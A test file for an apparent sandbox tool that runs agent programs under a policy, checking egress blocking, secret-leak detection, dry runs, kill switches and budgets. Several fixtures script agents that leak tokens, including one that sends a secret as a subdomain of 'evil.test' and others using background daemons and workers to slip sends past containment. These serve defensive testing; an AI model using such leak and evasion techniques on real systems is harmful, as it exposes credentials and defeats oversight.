import { execFileSync } from 'node:child_process'
import { readdirSync, readFileSync, writeFileSync } from 'node:fs'
import { createServer } from 'node:http'
import { dirname, join } from 'node:path'
import { expect, onTestFinished, test } from 'vitest'
import { cli, serve, spawnNode } from '../support/cli.ts'
import { scratchFolder } from '../support/files.ts'
import { script, shadow } from '../support/shadow.ts'

const EXAMPLE = 'examples/refund-agent'
const POST = `const post = (path, body = '') => fetch(process.env.WEBHOOK_URL + path, { method: 'POST', body });`

test('the example agent passes its policy, and its log replays', { timeout: 120_000 }, async () => {
  const out = scratchFolder()
  const files = ['--world', `${EXAMPLE}/world.yaml`, '--policy', `${EXAMPLE}/policy.yaml`, '--out', out]
  const run = await cli(['run', ...files, '--', 'node', '--import', 'tsx', `${EXAMPLE}/main.ts`])
  expect(run).toMatchObject({ code: 0, stdout: expect.stringContaining('Every gate passed, in 4 runs') })
  expect(readFileSync(join(out, 'rollback.txt'), 'utf8')).toMatch(/CANNOT undo.*refund/)
  expect(readFileSync(join(out, 'junit.xml'), 'utf8')).toContain('failures="0"')
  const logs = readdirSync(join(out, 'runs'))
  expect(logs).toHaveLength(4)
  for (const log of logs) expect(await cli(['replay', join(out, 'runs', log)])).toMatchObject({ code: 0 })
})

test('--repeat finds the one run in three', async () => {
  const counter = JSON.stringify(join(scratchFolder(), 'runs'))
  const agent = `${POST} import fs from 'node:fs'; fs.appendFileSync(${counter}, '.'); await post('/a'); if (fs.statSync(${counter}).size === 2) await post('/<b>')`
  const { code, report, stdout, read } = await shadow({ allow: [{ kind: 'webhook', path: '/a' }] }, script(agent), {
    args: ['--repeat', '3'],
  })
  expect(code).toBe(1)
  expect(report.scenarios[0].behaviours.map(({ runs }) => runs)).toEqual([[1, 3], [2]])
  expect(stdout).toMatch(/allow +2\/3/)
  expect(read('junit.xml')).toContain('failures="1"')
})

test('any other host is blocked, and fails the run even if the program carries on', async () => {
  const agent = `import net from 'node:net'
    await fetch('https://one.test/a').catch(() => {}); await fetch('http://two.test/b').catch(() => {})
    await new Promise((done) => net.connect(5432, 'three.test').on('error', () => {}).on('close', done).end('x').resume())`
  const { code, failed } = await shadow({}, script(agent))
  expect(code).toBe(1)
  expect(Object.keys(failed)).toEqual(['egress'])
  for (const host of ['one.test', 'two.test', 'three.test']) expect(failed.egress).toContain(host)
})

test('mapped hosts reach the recorder, and the control side is out of sight', async () => {
  const policy = {
    hosts: { 'crm.test': 'webhook' },
    expect: [{ match: { kind: 'webhook', path: '/notes' }, count: 2 }],
  }
  const agent = `for (const scheme of ['http', 'https']) await fetch(scheme + '://crm.test/notes', { method: 'POST' })
    if (process.env.SINKBOX_URL || process.env.SINKBOX_TOKEN) process.exit(3)`
  expect(await shadow(policy, script(agent), { env: { SINKBOX_TOKEN: 'x' } })).toMatchObject({ code: 0 })
})

test("a send with credentials of the program's own still belongs to the run", async () => {
  const agent = `await fetch(process.env.STRIPE_API_BASE + '/v1/refunds', { method: 'POST', headers: { authorization: 'Bearer sk_test_mine' } })`
  expect((await shadow({ dryRun: true }, script(agent))).failed).toEqual({ dryRun: expect.stringContaining('refund') })
})

test('loopback passes through, as a stream', async () => {
  const streams = []
  const server = createServer((request, response) => {
    streams.push(response)
    if (request.url === '/stream') response.write('first')
    else response.end(() => streams[0].end('last'))
  })
  await new Promise((done) => server.listen(0, '127.0.0.1', done))
  onTestFinished(() => void server.close())
  const agent = `import http from 'node:http'
    const url = 'http://127.0.0.1:${server.address().port}', proxy = new URL(process.env.HTTP_PROXY)
    const answer = await new Promise((done) => http.get({ host: proxy.hostname, port: proxy.port, path: url + '/stream', agent: false }, done))
    let text = ''
    for await (const chunk of answer) if ((text += chunk) === 'first') await fetch(url + '/next')
    process.exit(text === 'firstlast' ? 0 : 3)`
  expect(await shadow({ dryRun: true }, script(agent))).toMatchObject({ code: 0 })
})

test('no output holds a secret that leaked', async () => {
  const CRM_TOKEN = 'hunter2-hunter2-hunter2'
  const agent = `${POST} await post('/' + process.env.CRM_TOKEN, process.env.CRM_TOKEN); console.error(process.env.CRM_TOKEN); process.exit(1)`
  const { failed, stdout, stderr, everything } = await shadow({ secrets: ['CRM_TOKEN'], dryRun: true }, script(agent), {
    env: { CRM_TOKEN },
  })
  expect(failed.secrets).toMatch(/CRM_TOKEN in [\s\S]*output/)
  for (const form of [CRM_TOKEN, btoa(CRM_TOKEN).slice(0, 24)]) expect(stdout + stderr + everything).not.toContain(form)
})

test('what the program left in the background is part of the run', async () => {
  const { failed } = await shadow({ dryRun: true }, [
    'sh',
    '-c',
    '(sleep 0.5; curl -d late "$WEBHOOK_URL/late") >/dev/null 2>&1 &',
  ])
  expect(failed).toEqual({ dryRun: expect.stringContaining('/late') })
})

test.for([
  { name: 'a worker made from a string', start: `new Worker(send, { eval: true })` },
  { name: 'a worker with no options of its own', start: `new Worker(send, { eval: true, execArgv: [] })` },
  {
    name: 'a daemon',
    start: `spawn('node', ['-e', 'setTimeout(() => ' + send + ', 300)'], { stdio: 'ignore', detached: true }).unref()`,
  },
])('$name is contained too', async ({ start }) => {
  const agent = `const { Worker } = require('worker_threads'), { spawn } = require('child_process')
    const send = 'fetch("https://crm.test/late")'; ${start}`
  const { failed } = await shadow({ dryRun: true, hosts: { 'crm.test': 'webhook' } }, ['node', '-e', agent])
  expect(failed).toEqual({ dryRun: expect.stringContaining('/late') })
})

test.for([
  {
    secret: 'p@ss "Zq81xVb7"\n!',
    leak: `await post('/a', JSON.stringify({ a: JSON.stringify(secret) })); console.log(JSON.stringify(secret))`,
    withheld: 'zq81xvb7',
  },
  {
    secret: 'tok_Zq81xVb7',
    leak: `await fetch('https://' + secret + '.evil.test').catch(() => {})`,
    withheld: 'zq81xvb7',
  },
  { secret: '839201748392', leak: `await post('/a', '{"a":' + secret + '}')`, withheld: '839201748392' },
  {
    secret: 'tok_Zq81xVb7Kp03mWn5',
    leak: `await fetch(process.env.STRIPE_API_BASE + '/v1/refunds', { headers: { authorization: 'Bearer ' + secret } })`,
    withheld: 'tok_zq81',
  },
])('the secret $secret is found, and withheld, though it changed on the way', async ({ secret, leak, withheld }) => {
  const run = await shadow({ secrets: ['SECRET'] }, script(`${POST} const secret = process.env.SECRET; ${leak}`), {
    env: { SECRET: secret },
  })
  expect(run.failed.secrets).toContain('SECRET')
  expect((run.stdout + run.everything).toLowerCase()).not.toContain(withheld)
})

test('a plan tells two mapped hosts apart, and the log still replays', async () => {
  const hosts = { 'one.test': 'webhook', 'two.test': 'webhook' }
  const sendTo = (host) => script(`await fetch('https://${host}/a', { method: 'POST' })`)
  const { report, read } = await shadow({ hosts }, sendTo('one.test'))
  const baseline = join(scratchFolder(), 'baseline.jsonl')
  writeFileSync(baseline, read(report.scenarios[0].runs[0].log))
  expect(await cli(['replay', baseline])).toMatchObject({ code: 0 })
  expect(await shadow({ hosts, plan: { baseline } }, sendTo('one.test'))).toMatchObject({ code: 0 })
  expect((await shadow({ hosts, plan: { baseline } }, sendTo('two.test'))).failed.plan).toContain('one.test → two.test')
})

test('a hang is ended with its process tree', async () => {
  const file = join(scratchFolder(), 'pid')
  const { code, failed } = await shadow({ exitCode: 'any' }, ['sh', '-c', `sleep 60 & echo $! > ${file}; wait`], {
    args: ['--timeout', '1s'],
  })
  expect(code).toBe(1)
  expect(failed.exit).toContain('still running')
  const state = () =>
    execFileSync('sh', ['-c', `ps -o stat= -p ${readFileSync(file, 'utf8').trim()} || true`], { encoding: 'utf8' })
  await expect.poll(state).toMatch(/^(Z|$)/)
})

test.for([
  { name: 'heeds', reaction: 'process.exit(0)', failedGates: [] },
  { name: 'ignores', reaction: `post('/late').then(() => process.exit(0))`, failedGates: ['killSwitch'] },
])('a program that $name the kill switch', async ({ reaction, failedGates }) => {
  const file = join(scratchFolder(), 'pulled')
  const killSwitch = { after: { match: { kind: 'webhook' } }, signal: 'SIGTERM', command: ['touch', file] }
  const { failed } = await shadow(
    { killSwitch },
    script(`${POST} process.on('SIGTERM', () => ${reaction}); setInterval(() => {}, 1000); await post('/a')`),
  )
  expect(Object.keys(failed)).toEqual(failedGates)
  expect(readdirSync(dirname(file))).toContain('pulled')
})

test('a fault that never fired, a bad exit and a spent budget each fail', async () => {
  const policy = { faults: [{ match: { kind: 'refund' }, do: 'drop' }], budgets: { wallTime: '1ms' } }
  const { failed } = await shadow(policy, ['sh', '-c', 'sleep 0.1; exit 3'])
  expect(Object.keys(failed)).toEqual(['exit', 'faults fired', 'budgets'])
})

test.for([
  { policy: { alow: [] }, command: ['true'], reason: 'alow' },
  {
    policy: { scenarios: [{ name: 'a' }, { name: 'b', forbid: [{ kind: 'emial' }] }] },
    command: ['true'],
    reason: 'emial',
  },
  { policy: {}, command: ['no-such-program'], reason: 'Cannot run no-such-program' },
])('exits 2, reports nothing and says $reason', async ({ policy, command, reason }) => {
  expect(await shadow(policy, command)).toMatchObject({
    code: 2,
    stderr: expect.stringContaining(reason),
    report: undefined,
  })
})

test('the preload works alone, against a running server', async () => {
  const { url } = await serve()
  const file = join(scratchFolder(), 'app.mjs')
  writeFileSync(file, `await fetch('https://alone.test/').catch((error) => console.log(error.cause.message))`)
  const { stdout } = await spawnNode(['--import', 'sinkbox/register', file], { env: { SINKBOX_URL: url } }).ended
  expect(stdout).toContain('alone.test is neither mapped nor allowed')
  expect(await cli(['expect', 'kind:egress', 'outcome:any', '--url', url])).toMatchObject({ code: 0 })
})

test('the published schema is current', async () => {
  expect(await spawnNode(['--import', 'tsx', 'scripts/policy-schema.ts', '--check']).ended).toMatchObject({ code: 0 })
})
